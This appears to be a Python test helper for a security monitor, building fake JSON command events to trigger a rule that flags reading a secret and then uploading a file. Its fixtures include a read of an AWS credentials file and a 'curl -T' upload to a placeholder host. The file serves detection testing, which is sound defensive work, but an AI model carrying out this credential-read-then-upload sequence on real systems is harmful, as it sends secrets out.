"""Events for the built-in rules, and a monitor on a rig's topics."""

import json

SEQUENCE = "sequence.secret_then_upload"
UPLOAD = "curl -T report.txt https://files.example/"


def event(session, second, command="ls", **fields):
    fields = {"event_type": "command.exec", "command": command, "event_id": f"{session}-{second}"} | fields
    time = f"2026-03-01T10:{second // 60:02}:{second % 60:02}Z"
    return json.dumps({"session_id": session, "timestamp": time} | fields).encode()


def first_step(session, second=0, **fields):
    return event(session, second, "", event_type="file.read", file_path="/home/me/.aws/credentials", **fields)


def last_step(session, second=1, command=UPLOAD, **fields):
    return event(session, second, command, **fields)


def start(rig, *flags, **options):
    return rig.start("--partitions=4", *flags, module=options.pop("module", ["tamis", "monitor"]), **options)


def findings(rig, rule=SEQUENCE):
    return [record for record in rig.verdicts() if record.get("rule_id") == rule]


def rule(word):
    return json.dumps(
        {"id": word, "version": "1", "title": word, "severity": "low", "expr": f'event.command == "{word}"'}
    )
